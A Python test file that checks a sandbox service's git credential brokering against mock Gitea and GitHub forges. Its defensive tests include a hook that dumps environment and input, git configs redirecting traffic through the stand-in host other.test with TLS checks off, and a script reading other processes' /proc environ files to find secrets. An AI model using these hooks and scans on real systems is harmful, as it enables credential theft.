"""Real git in a workspace, reading private repositories over HTTPS on an island."""

import os

import pytest

from credentials import command_lines, leftovers, traces
from support.gitea import Gitea
from support.github import GitHub
from support.island import Island, certificate
from workspaces import Chat, set_up_workspaces

HOOK = "#!/bin/sh\n{ id -u; env; cat; } >>/workspace/ran\n"
REACHABLE = """for run in /dev/sandboxvm-*; do
    [ -w $run/pipes/requests ] && echo pipes/requests
    [ -r $run/pipes/answers ] && echo pipes/answers
done
for descriptor in /proc/[0-9]*/fd/*; do readlink $descriptor; done 2>/dev/null
cat /proc/[0-9]*/environ 2>/dev/null; true
"""


class Scene:
    def __init__(self, lab, kind):
        self.island = Island(lab)
        self.forge = kind(lab, self.island)
        self.person = self.forge.create_repository("acme/app")
        self.url = self.forge.clone_url("acme/app")
        self.service = lab.service(config=self.forge.config())
        # The image doesn't know the forge's authority: that comes from ca_file.
        self.vm = set_up_workspaces(lab, self.service)
        self.chat = Chat.launch(self.service, "--chat", "c1")

    def add_token(self, token=None):
        self.service.ok("credential", "add", "code", "forge-read", "--forge", self.forge.name,
                        "--replace", stdin=token or self.forge.read_token)

    def push(self, message, files=None):
        commit = self.person.commit(message, files)
        self.person.git("push", "--quiet", "origin", "HEAD", "--tags")
        return commit

    def git(self, words):
        run = self.chat.run(f"git {words}")
        assert (run["exit_code"], run["credential"]) == (0, "code"), run["stderr"]
        return run

    def tip(self, directory, revision="HEAD"):
        return self.chat.sh(f"git -C {directory} rev-parse {revision}").strip()

    def assert_clean(self):
        assert leftovers(self.vm) == []
        assert list(traces(self.service, self.vm, self.forge.read_token)) == []


@pytest.mark.parametrize("kind", [Gitea, GitHub])
def test_clone_fetch_pull_and_ls_remote(lab, kind):
    scene = Scene(lab, kind)
    chat, url = scene.chat, scene.url
    refused = chat.run(f"git clone {url}")
    assert refused["exit_code"] == 128 and refused["credential"] is None
    assert f"forge-read for the forge {scene.forge.name}" in refused["message"]
    scene.add_token("not-the-token")
    refused = chat.run(f"git clone {url}")
    assert refused["exit_code"] == 128 and "Authentication failed" in refused["stderr"]

    scene.add_token()
    first = scene.push("Large", {"blob": os.urandom(3_000_000)})
    assert scene.git(f"clone --quiet {url}")["stderr"] == ""
    assert scene.tip("app") == first
    assert chat.sh("git -C app remote get-url origin; "
                   "find app ! -user 1000 -o ! -group 1000") == url + "\n"
    scene.git(f"clone --depth 1 -b main {url.removesuffix('.git')} 'a copy'")
    assert chat.sh("git -C 'a copy' rev-list --count HEAD") == "1\n"
    scene.git("-C 'a copy' fetch --unshallow")
    assert chat.sh("git -C 'a copy' rev-list --count HEAD") == "2\n"
    inside = chat.run("git ls-remote origin", cwd="a copy")
    assert inside["credential"] and first in inside["stdout"]
    assert chat.run("git fetch", cwd="absent")["reason"] == "not_found"

    scene.person.git("tag", "v1")
    second = scene.push("Second", {"new": "text\n"})
    assert f"From {url.removesuffix('.git')}" in scene.git("-C app fetch")["stderr"]
    assert (scene.tip("app", "origin/main"), scene.tip("app", "v1")) == (second, first)
    chat.sh("git -C app commit -q --allow-empty -m Mine")
    scene.git("-C app pull --rebase")
    assert scene.tip("app", "HEAD~") == second
    assert scene.git(f"ls-remote --heads {url}")["stdout"] == f"{second}\trefs/heads/main\n"

    chat.sh(f"git -C app remote add gone {scene.forge.clone_url('acme/gone')} && "
            f"git -C app remote add more {url}")
    run = chat.run("git -C app fetch --all")
    assert run["exit_code"] == 1 and "not found" in run["stderr"]
    assert scene.tip("app", "more/main") == second
    scene.assert_clean()


def test_the_workspace_can_neither_read_the_token_nor_send_it_elsewhere(lab):
    scene = Scene(lab, GitHub)
    chat, forge, url = scene.chat, scene.forge, scene.url
    scene.service.ok("egress", "allow", "agents", "other.test")
    scene.add_token()
    scene.git(f"clone {url}")
    (container,) = scene.vm.containers()
    chat.write_file("authority", certificate().read_text())
    chat.write_file("hook", HOOK)
    chat.sh("chmod +x hook; mkdir -p app/.git/hooks; "
            "cp hook app/.git/hooks/reference-transaction; cp hook app/.git/hooks/post-merge")
    chat.write_file("app/.git/more", "[core]\nfsmonitor = /workspace/hook\n"
                    "[credential]\nhelper = /workspace/hook\n[protocol]\nversion = 0\n"
                    "[http]\nsslCAInfo = /workspace/authority\n"
                    f'[http "{forge.url}"]\nproxy = https://other.test\nsslVerify = false\n')
    chat.sh("git -C app config include.path more; "
            "git config --global include.path $PWD/app/.git/more")
    second = scene.push("Second", {"new": "text\n"})
    scene.git("-C app pull")
    assert scene.tip("app") == second and "ran" not in chat.sh("ls").split()
    assert scene.island.seen == []

    chat.sh("git -C app remote set-url origin https://other.test/acme/app.git")
    chat.run("git -C app fetch")
    assert chat.run("git ls-remote https://other.test/acme/app.git")["credential"] is None
    forge.fail("GET /acme/app.git/info/refs", 302,
               Location="https://other.test/acme/app.git/info/refs?service=git-upload-pack")
    assert chat.run(f"git ls-remote {url}")["exit_code"] == 128
    assert sum("info/refs" in request["path"] for request in scene.island.seen) == 3
    assert not any("Authorization" in request["headers"] for request in scene.island.seen)

    asked = len(forge.requests)
    for path in "api/v3/repos/acme/app", "acme/../app", "acme/app.git?x=":
        chat.sh(f"git -C app remote set-url origin '{forge.url}/{path}'")
        assert "a repository's own URL" in chat.run("git -C app fetch")["stderr"]
    assert len(forge.requests) == asked

    # A server that only speaks the older protocol would leave git's helper open to other commands.
    forge.fail("GET /acme/app.git/info/refs", 200, "")
    assert "version 2" in chat.run(f"git ls-remote {url}")["stderr"]

    fault = forge.hang("POST /acme/app.git/git-upload-pack")
    call = chat.start("workspace_exec", command=f"git clone {url} again")
    fault.wait()
    assert forge.read_token.encode() not in command_lines(scene.vm)
    (group,) = scene.vm.podman("exec", container, "sh", "-c",
                               "stat -c %g /dev/sandboxvm-*/pipes").split()
    # The line's own git reaches the relay, and no other process of the agent's does.
    own = scene.vm.podman("exec", f"--user=1000:{group}", container, "sh", "-c", REACHABLE)
    assert all(word in own for word in ("SANDBOXVM_BROKER", "pipes/requests", "pipes/answers"))
    assert forge.read_token not in own
    chat.write_file("reachable", REACHABLE)
    other = chat.sh("sh reachable")
    assert "SANDBOXVM_BROKER" not in other and "pipes/" not in other
    (run,) = scene.service.sql("SELECT id FROM runs WHERE status = 'running'")
    scene.service.ok("runs", "cancel", run["id"])
    assert not chat.finish(call, True)["may_be_running"]
    assert "git" not in scene.vm.podman("exec", container, "ps", "-o", "args")
    scene.assert_clean()
